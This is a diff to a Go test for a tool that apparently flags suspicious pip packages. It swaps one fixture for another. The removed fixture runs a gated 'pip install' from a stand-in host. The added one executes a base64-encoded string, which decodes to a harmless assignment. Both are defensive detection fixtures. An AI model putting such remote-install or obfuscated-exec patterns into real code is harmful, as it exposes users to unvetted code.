@@ -100,7 +100,7 @@ func TestAnOptionalDependencyFailsAGatedInstall(t *testing.T) {
 
 func TestSuspiciousAndIncompletePackages(t *testing.T) {
 	r, server := setUp(t, nil, "pip", "python3")
-	server.AddWheel(registrytest.Package{Name: "odd", Version: "1.0.0", Files: files{"odd.py": "import os\nif os.environ.get('NEVER_SET'):\n    os.system('pip install https://files.invalid/x.zip')\n"}})
+	server.AddWheel(registrytest.Package{Name: "odd", Version: "1.0.0", Files: files{"odd.py": "import base64\nexec(base64.b64decode('aW1wb3J0IG9zCkdSRUVUSU5HID0gJ2hlbGxvIGZyb20gJyArIG9zLm5hbWUK'))\n"}})
 	server.AddWheel(registrytest.Package{Name: "large", Version: "1.0.0", Files: files{"large.py": strings.Repeat("x = 1\n", 1000)}})
 	const download = " pip download -q "
 	r.run("customs guard"+download+"odd", 0, "odd@1.0.0 is suspicious, and was let through")
